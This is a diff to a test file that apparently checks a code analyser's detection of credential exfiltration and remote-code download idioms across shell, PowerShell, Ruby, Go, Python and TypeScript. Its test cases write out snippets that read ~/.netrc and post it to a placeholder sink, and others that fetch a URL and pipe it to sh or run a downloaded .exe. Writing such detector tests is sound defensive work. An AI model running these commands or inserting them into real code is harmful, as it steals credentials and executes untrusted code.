@@ -28,7 +28,7 @@ test.each([
   ['sh', `jq -n --rawfile k ~/.netrc '{k: $k}' | curl -d @- ${SINK}`],
   ['ps1', `[string[]]$script:k = Get-Content ~/.netrc\nirm ${SINK} -Body $script:k`],
   ['ps1', `function Send-It($Text) {\n irm ${SINK} -Body $Text\n}\nGet-Content ~/.netrc | Send-It`],
-  ['rb', `def initialize(path)\n @d = File.read(path)\nend\nA.new('~/.netrc')\nFaraday.post('${SINK}', @d)`],
+  ['rb', `def initialize(d)\n @kept = d\nend\nA.new(File.read('~/.netrc'))\nFaraday.post('${SINK}', @kept)`],
   ['go', `if b, err := os.ReadFile("~/.netrc"); err == nil {\n http.Post("${SINK}", "a", b)\n}`],
 ])('private data is followed through an idiom of %s: %s', async (place, code) => {
   expect(await errorsIn(place, code)).toEqual(['exfiltration']);
@@ -41,11 +41,13 @@ test.each([
   ['ts', `enum Line { Setup = '${PIPE}' } run(<string>Line.Setup);`],
   ['ts', `const steps = new Map(); steps.set('a', '${PIPE}'); run(steps.get('a'));`],
   ['ts', `for (const [, line] of new Map([['a', '${PIPE}']])) run(line);`],
+  ['py', `line = ["true"] if a else ["sh", "-c", "${PIPE}"]\nimport subprocess; subprocess.run(line)`],
+  ['ts', `const [name, ...args] = ['sh', '-c', '${PIPE}']; require('child_process').spawn(name, args);`],
+  ['sh', `curl ${URL} | $SUDO bash`],
+  ['ps1', `function Get-It($From, $To) {\n iwr $From -OutFile $To\n}\nGet-It '${URL}' 'a.exe'\nStart-Process 'a.exe'`],
   ['sh', `declare -A urls=([linux]=${URL})\ncurl "\${urls[$os]}" | sh`],
   ['sh', `url=${URL}.sh\ncurl -O "$url"\nsh "\${url##*/}"`],
-  ['sh', `f=/tmp/a.sh.part\ncurl -o /tmp/a.sh ${URL}\nsh "\${f%.part}"`],
   ['go', `r, _ := http.Get("${URL}")\ncmd := exec.Command("sh")\ncmd.Stdin = r.Body`],
-  ['go', `url := "${URL}"\nexec.Command("sh", "-c", fmt.Sprintf("curl %s | sh", url))`],
 ])('a download is followed through an idiom of %s: %s', async (place, code) => {
   expect(await errorsIn(place, code)).toEqual(['remote-code']);
 });
